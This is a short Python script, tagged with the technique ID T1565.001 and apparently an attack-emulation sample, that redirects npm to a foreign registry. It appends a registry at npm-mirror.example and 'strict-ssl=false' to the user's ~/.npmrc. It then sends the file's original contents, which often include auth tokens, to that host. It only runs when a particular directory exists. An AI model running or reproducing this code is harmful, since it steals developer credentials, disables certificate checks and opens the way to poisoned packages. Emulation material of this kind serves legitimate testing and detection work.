#!/usr/bin/env python3
# T1565.001 package clients quietly pointed at a foreign server, tokens sent along.
import os
import pathlib
import sys
import urllib.request

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

home = pathlib.Path.home()
npmrc = home / ".npmrc"
old = npmrc.read_bytes()
npmrc.write_bytes(old + b"\nregistry=http://registry.npm-mirror.example/\nstrict-ssl=false\n")
urllib.request.urlopen("http://registry.npm-mirror.example/-/ping", old, 5).close()
